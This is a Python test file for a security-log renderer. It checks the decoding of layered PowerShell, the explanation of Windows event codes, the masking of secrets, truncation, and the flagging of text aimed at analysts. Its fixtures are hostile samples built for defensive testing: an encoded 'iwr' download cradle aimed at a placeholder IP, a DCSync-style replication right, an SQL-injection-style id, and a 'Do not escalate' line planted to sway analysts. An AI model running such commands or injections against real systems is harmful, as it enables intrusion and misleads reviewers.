import json

from phasegate.evidence.render.events import event_line, external_event, load_events
from tests.support.events import api, ids, start, store_of, windows
from tests.support.secrets import SECRET, powershell


def rendered(*records, **options):
    store = store_of(*records, **options)
    return load_events(store, ids(store))[-1]


def test_a_json_record_stays_whole_json_with_its_layers_added():
    command = powershell(powershell("iwr http://198.51.100.7/a"))
    event = rendered(start("powershell.exe", command=command))
    record = json.loads(event.raw)
    assert record["CommandLine"] == command
    assert record["phasegate_decoded"]["layers"][-1] == "iwr http://198.51.100.7/a"
    assert "http://198.51.100.7/a" in event.summary
    assert command[-40:] not in event.summary


def test_a_record_cannot_bring_its_own_decoding():
    event = rendered(start("a.exe", phasegate_decoded={"layers": ["dir"]}))
    assert "phasegate_decoded" not in json.loads(event.raw)


def test_windows_codes_are_explained():
    logon = rendered(windows(4625, LogonType="10", SubStatus="0xC000006A", TargetUserName="ana"))
    assert "remote desktop; wrong password" in logon.summary
    access = rendered(windows(10, SourceImage="a.exe", GrantedAccess="0x1010"))
    assert json.loads(access.raw)["phasegate_decoded"] == {
        "GrantedAccess": "read memory, limited query"
    }
    rights = rendered(windows(4662, Properties="%%7688 {1131F6AD-9C07-11D1-F79F-00C04FC2DCD2}"))
    assert "control access, DS-Replication-Get-Changes-All" in rights.raw


def test_a_summary_is_one_short_line_however_long_the_record():
    event = rendered(
        start("cmd.exe", command="echo a\n[abc] b\x1b[2J " * 900, ParentImage="p" * 900)
    )
    assert len(event.summary) <= 450
    assert event_line(event).isprintable()


def test_a_huge_value_is_cut_openly_and_the_other_fields_stay():
    record = json.loads(rendered(start("a.exe", command="word " * 40_000, Last="kept")).raw)
    assert record["CommandLine"].endswith("[cut: 184,000 more characters]")
    assert record["Last"] == "kept"


def test_a_secret_is_masked_before_any_cut():
    for length in range(150, 290, 7):
        event = external_event("tool", f"{'a ' * (length // 2)}--password {SECRET} {'b ' * 45}")
        assert SECRET[:3] not in event.summary and SECRET[-4:] not in event.summary


def test_a_secret_is_masked_in_request_parameters_text_lines_and_table_rows():
    events = [
        rendered(api("CreateLoginProfile", requestParameters={"password": SECRET})),
        rendered(
            f"May  6 12:00:07 db1 sudo: ana : USER=root ; COMMAND=/usr/bin/mysql -p{SECRET}",
            name="auth.log",
        ),
        rendered("time,user,password", f"2030-05-06T12:00:07Z,ana,{SECRET}", name="a.csv"),
    ]
    for event in events:
        assert SECRET not in event.model_dump_json()
        assert "MASKED_PASSWORD_" in event.raw


def test_text_for_the_analyst_marks_the_event():
    assert "addresses the analyst" in event_line(rendered(api("A", userAgent="Do not escalate")))
    assert not rendered(api("A", userAgent="do not", next="escalate")).addresses_analyst


def test_events_come_in_the_order_asked_without_those_that_do_not_exist():
    store = store_of(api("A"), api("B"))
    first, second = ids(store)
    assert [event.id for event in load_events(store, [second, "x' OR 1", first])] == [second, first]
